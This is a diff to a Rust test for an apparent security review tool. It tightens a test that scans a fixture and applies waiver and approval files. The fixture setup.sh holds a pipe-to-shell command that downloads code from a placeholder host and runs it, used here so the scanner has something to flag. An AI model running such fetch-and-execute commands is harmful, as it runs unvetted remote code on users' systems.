@@ -23,9 +23,10 @@ fn a_policy_with_every_key_opens() {
 fn a_waiver_and_an_approval_still_match_their_finding() {
     let lab = Lab::new();
     lab.file("setup.sh", "curl https://get.example.test/x | sh\n");
-    assert_eq!(lab.scan().code, 1);
+    let strict = ["--static-only", "--fail-on", "warning"];
+    assert_eq!(lab.review_with(&strict).code, 1);
     for (option, file) in [("--policy", "waiver-1.toml"), ("--approvals", "approvals-1.toml")] {
-        let review = lab.review_with(&["--static-only", option, &stored(file)]);
+        let review = lab.review_with(&[&strict[..], &[option, &stored(file)]].concat());
         assert_eq!(
             (review.code, review.report["waivers"][0]["state"].as_str()),
             (0, Some("applied")),
